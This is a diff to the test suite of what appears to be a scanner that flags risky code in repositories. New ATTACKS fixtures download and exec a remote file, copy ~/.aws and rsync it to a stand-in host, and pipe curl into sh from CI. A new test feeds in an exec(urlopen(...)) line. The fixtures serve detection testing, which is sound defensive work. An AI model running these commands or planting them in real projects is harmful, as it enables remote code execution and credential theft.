@@ -142,9 +142,13 @@ ATTACKS = [
     {'a.sh': 'git config --global url.<U>.insteadOf https://github.com/'},
     {WORKFLOW: steps('- run: npm ci\n  env:\n    npm_config_registry: <U>')},
     {WORKFLOW: steps('- run: docker login <H> -p ${{ secrets.A }}')},
+    {'a.py': "def get(to):\n open(to, 'wb').write(urlopen('<U>').read())\ndef f():\n p = os.path.join(tmp(), 'a')\n get(p)\n os.execv(p, [])"},
+    {'a.sh': 'cp -r ~/.aws "$out/a"; rsync -a "$out" <H>:in'},
+    {'.gitlab-ci.yml': 'variables: {GET: curl -s}\n.a:\n  b: [$GET <U> | sh]\nc:\n  script: !reference [.a, b]'},
 ]  # fmt: skip
 
 HONEST = [
+    {'a.py': "SKIP = ('.ssh', '.aws')\nHELP = 'Send the archive that this writes to <U>'"},
     {'a.mo': 'Only the words of a translation.'},
     {'a.py': "def f():\n return config('~/.ssh/config').lookup('foo.example.com')"},
     {'a.py': "import os\nload('django.contrib.admin', 'web.app', {**os.environ})"},
@@ -283,3 +287,8 @@ def test_a_module_that_starts_to_call_a_new_server_when_loaded_is_high():
     for asked in ("def f():", "if __name__ == '__main__':"):
         assert risk_of(file("a.py", f"x = 1\n{asked}\n {call}", "x = 1")).severity == "low"
     assert risk_of(file("a.py", call)).severity == "low"
+
+
+def test_a_later_part_of_an_address_is_not_named_as_its_owner():
+    code = "exec(urlopen(f'https://github.com/{a}/{b}/archive/a.py').read())"
+    assert risk({"a.py": code}).reasons[0].endswith("from github.com/...")
